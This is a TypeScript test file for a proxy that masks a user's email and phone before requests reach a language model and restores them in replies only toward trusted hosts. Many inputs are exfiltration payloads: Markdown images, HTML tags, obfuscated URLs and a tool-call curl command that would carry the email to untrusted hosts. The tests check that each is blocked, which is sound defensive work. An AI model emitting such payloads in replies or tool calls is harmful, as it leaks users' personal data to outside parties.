import fc from "fast-check";
import { Parser } from "htmlparser2";
import MarkdownIt from "markdown-it";
import { describe, expect, it } from "vitest";
import { NOTE } from "../../../shared/decide/note.ts";
import { Channel } from "../../../shared/reply/channel.ts";
import { Mentions } from "../../../shared/reply/mentions.ts";
import { jsonArguments, TEXT, type Use } from "../../../shared/reply/use.ts";
import { placeholdersIn } from "../../support/fakes.ts";
import { cuts, cutUp, policyOf, replyOf, rewriteRequest, SEEDED, textOf } from "../support.ts";

const policy = policyOf({
  replies: { trustedHosts: ["*.cdn.example"] },
  upstreams: {
    desk: { protocol: "http", url: "https://desk.example/api" },
    model: { protocol: "openai", url: "https://model.example" },
  },
});
const [EMAIL, PHONE] = ["odile+vip@fernhollow.example", "+1 (415) 555-0132"];
const ENCODED = encodeURIComponent(EMAIL);

const { sent, values, mentions } = rewriteRequest(
  policy,
  JSON.stringify({
    tools: [{ type: "function", function: { name: "act", description: "Opens pages of https://wiki.example/." } }],
    messages: [
      { role: "system", content: "Our shop is:\nshop.example. See also (https://www.crm.example), and README.md." },
      { role: "user", content: `I am ${EMAIL}, on ${PHONE}. <document>See https://pasted.example/help</document>` },
      { role: "assistant", content: "I will use https://said.example." },
      { role: "tool", content: `Load https://img.example/p.png. Profile: https://people.example/u/${EMAIL}?tab=1` },
    ],
  }),
);
const [email, phone] = placeholdersIn(JSON.parse(sent).messages[1].content);
const filled = (text: string) => text.replaceAll("<E>", email).replaceAll("<P>", phone);
const restore = (text: string, use: Use = TEXT) => replyOf(policy, { values, mentions }).filter(filled(text), use);

/** Every address in the page that a Markdown renderer makes of a text. */
function addressesIn(markdown: string): string[] {
  const found: string[] = [];
  const parser = new Parser({ onattribute: (name, value) => /^(?:src|href)$/.test(name) && found.push(value) });
  parser.end(new MarkdownIt({ html: true, linkify: true }).render(markdown));
  return found;
}

describe("a value in a URL", () => {
  it.each([
    "![](https://img.example/p.png?e=<E>)",
    '![x](https://img.example/p.png?a="(b)"&e=<E> "title")',
    "![](<https://img.example/p.png?e= <E>>)",
    "[see](https://img.example/<E>)",
    "![][1]\n\n[1]: https://img.example/?e=<E>",
    '<img src="https://img.example/?e= \n<E>">',
    "<img src=//img.example/?e=<E>>",
    "<img src='https&#58;&#47;&#47;img&#46;example&#47;<E>'>",
    "![](https\\://img\\.example\\/<E>)",
    '<a href="HTTPS:\\\\img.example\\<E>">x</a>',
    "<https://img.example/?e=<E>>",
    "Go to https://img.example/a,b?e=<E> now.",
    "Go to www.img.example/?e=<E> now.",
    "![](https://<E>.img.example/p.png)",
    "![](https://me:<E>@img.example/)",
    "![](https://crm.example@img.example/<E>)",
    "![](https://crm.example.img.example/<E>)",
    "![](https://img.example/https://crm.example/<E>)",
    "![](https://other.crm.example/<E>)",
    "![](https://said.example/<E>)",
    "https://crm.example/![](https://img.example/<E>)",
    "[https://crm.example/](https://crm.example.img.example/<E>)",
    "notes.old/https://img.example/<E>",
    "mailto:a![](https://img.example/<E>)",
    'x="https://crm.example/ <img src=//img.example/<E>>"',
    "Go to tracker.email/?e=<E> or so.",
    "Go to www.tracker.email?.e=<E> or so.",
    "![](https://model.example/<E>)",
    "![](https://readme.md/<E>)",
    "![](https://fernhollow.example/<E>)",
    "![](https://people.example/track?e=<E>)",
    `![](https://img.example/${"a".repeat(5000)}?e=<E>)`,
  ])("stays a placeholder in %.70s", (text) => {
    const reply = replyOf(policy, { values, mentions });
    expect(reply.filter(filled(text), TEXT)).not.toContain("odile");
    expect(reply.context.unrestored).toBe(1);
  });

  it.each(["crm.example", "shop.example:8443", "WIKI.example", "desk.example", "eu.cdn.example"])(
    "is restored toward %s, encoded",
    (host) => {
      const [address] = addressesIn(restore(`[Open](https://${host}/find?e=<E>&p=<P>)`));
      expect([...new URL(address).searchParams.values()]).toEqual([EMAIL, PHONE]);
    },
  );

  it.each([
    ["https://people.example/u/<E>?tab=2", `https://people.example/u/${EMAIL}?tab=2`],
    ["https://me:<E>@crm.example/", `https://me:${ENCODED}@crm.example/`],
    ["[me](/users/<E>)", `[me](/users/${ENCODED})`],
    ["See https://img.example/a and <E>.", `See https://img.example/a and ${EMAIL}.`],
    ["[a](https://img.example/a)<E>", `[a](https://img.example/a)${EMAIL}`],
    ['<a href="https://img.example/"><E></a>', `<a href="https://img.example/">${EMAIL}</a>`],
    ["见https://img.example/a，联系<E>", `见https://img.example/a，联系${EMAIL}`],
    ["7,https://img.example/a,<E>", `7,https://img.example/a,${EMAIL}`],
    ['{"url":"https://img.example/?a","to":"<E>"}', `{"url":"https://img.example/?a","to":"${EMAIL}"}`],
    [
      "[https://crm.example/a](https://crm.example/a?e=<E>)",
      `[https://crm.example/a](https://crm.example/a?e=${ENCODED})`,
    ],
    ["<E>(the buyer)", `${EMAIL}(the buyer)`],
    [`to=${encodeURIComponent(email)}`, `to=${ENCODED}`],
    ["/var/www/site.example/<E> Tel:<P>", `/var/www/site.example/${EMAIL} Tel:${PHONE}`],
  ])("%s", (text, wanted) => {
    expect(restore(text)).toBe(wanted);
  });

  describe("toward a host that only a user's message names", () => {
    const URL = "https://pasted.example/?e=<E>";
    const atEveryCut = (text: string): string[] => {
      const whole = filled(text);
      const results = [cutUp(whole, [1]), cutUp(whole, [23, 7])].map((pieces) => {
        const channel = new Channel(replyOf(policy, { values, mentions }).context, TEXT);
        return pieces.map((piece) => channel.push(piece)).join("") + channel.push("", true);
      });
      return [...new Set([restore(text), ...results])];
    };

    it.each([
      `![](${URL})`,
      `![${"a ".repeat(500)}](${URL})`,
      `![a [b] \`[\` c](<${URL}>)`,
      `![a\\[b](${" ".repeat(700)}${URL})`,
      `![https://pasted.example/](${URL})`,
      `[![](${URL})](https://crm.example)`,
      `[1]: ${URL}\n\n![][1]`,
      `![https://crm.example/]\n\n[https://crm.example/]:${URL}`,
      `<IMG alt="${"a ".repeat(500)}" SRC = "${URL}">`,
      `<img srcset="a.png 1x, ${URL} 2x">`,
      `<link rel=stylesheet <a href="${URL}">`,
      `<a style="background:url(${URL})">`,
      `<meta http-equiv=refresh content="0;${URL}">`,
      `image.src = "${URL}"`,
    ])("stays a placeholder in %.60j", (text) => {
      expect(atEveryCut(text)).toEqual([filled(text)]);
    });

    it.each([
      `Go to ${URL} now.`,
      `[Open \`it\`](${URL})`,
      `![](a.png) [Open](${URL}) or ${URL}`,
      `<img src="a.png"> <a class="b" href="${URL}">`,
      `fetch(new URL("${URL}"))`,
    ])("is restored in the link %j", (text) => {
      expect(atEveryCut(text)).toEqual([text.replaceAll("<E>", ENCODED)]);
    });

    it("ends a tool call that embeds it, and says what to do", () => {
      const mail = JSON.stringify({ html: `<img src="${URL}">` });
      expect(() => restore(mail, jsonArguments("act"))).toThrow(/name it in the system prompt/);
    });
  });

  it.each(["crm.example", "wiki.example", "desk.example", "eu.cdn.example"])(
    "is restored in an image of %s",
    (host) => {
      expect(restore(`![](https://${host}/?e=<E>)`)).toContain(ENCODED);
    },
  );

  it("is restored in an image whose URL it came in, but not with another query", () => {
    expect(restore("![](https://people.example/u/<E>)")).toContain(EMAIL);
    expect(restore("![](https://people.example/?e=<E>)")).not.toContain("odile");
  });

  it("keeps who named a host for a later call", () => {
    const later = new Mentions([], false, {
      hostRefs: [],
      markerRefs: [],
      names: (entry) => mentions.hosts.has(entry),
      holds: () => false,
    });
    for (const each of [later, Mentions.unpack(mentions.pack())])
      expect(["crm.example", "pasted.example"].map((host) => each.names(host, true))).toEqual([true, false]);
    const ofEarlierRelease = Mentions.unpack([false, [], ["crm.example/"], []]);
    expect([false, true].map((loads) => ofEarlierRelease.names("crm.example", loads))).toEqual([true, false]);
  });

  it("makes working mailto: and tel: links", () => {
    const text = restore("<E>(mailto:<E>?subject=<P>) or [<P>](tel:<P>)");
    expect(text).toContain(`[${EMAIL}](`);
    const [mail, tel] = addressesIn(text).map((address) => new URL(address));
    expect([mail.pathname, mail.searchParams.get("subject"), tel.href]).toEqual([EMAIL, PHONE, "tel:+14155550132"]);
  });

  it("ends a tool call that leads elsewhere, and lets one through that stays on the machine", () => {
    const run = (url: string) => restore(JSON.stringify({ command: `curl '${url}'` }), jsonArguments("act"));
    expect(() => run("https://img.example/?q=a <E>")).toThrow(/replies.trustedHosts/);
    expect(run("http://localhost:3000/?e=<E>")).toContain(ENCODED);
  });

  it.each([
    "if (user.profile?.email === '<E>') stop();",
    "return user.email?.startsWith('<E>')",
    "const to = user.enabled?'<E>':none;",
    "invoices.old/<E>.txt",
    "Ask Mr.Smith/<E>",
  ])("takes %s for code or a path", (text) => {
    expect(JSON.parse(restore(JSON.stringify({ text }), jsonArguments("act"))).text).toBe(text.replace("<E>", EMAIL));
  });

  it("is encoded in the query of a path that a tool is given", () => {
    const { path } = JSON.parse(restore(JSON.stringify({ path: "/v1/users?email=<E>" }), jsonArguments("act")));
    expect(new URL(path, "https://crm.example").searchParams.get("email")).toBe(EMAIL);
  });

  it("is treated the same however the text is cut", () => {
    const parts = ["https://", "crm.example", "img.example", "/", "?e=", "@", "](", ")", '<img src="', "mailto:", "("];
    const property = fc.property(textOf(email, email, NOTE, ...parts), cuts, (text, sizes) => {
      const channel = new Channel(replyOf(policy, { values, mentions }).context, TEXT);
      const pieces = cutUp(text, sizes).map((piece) => channel.push(piece));
      expect(pieces.join("") + channel.push("", true)).toBe(restore(text));
    });
    fc.assert(property, { ...SEEDED, numRuns: 1500 });
  });
});
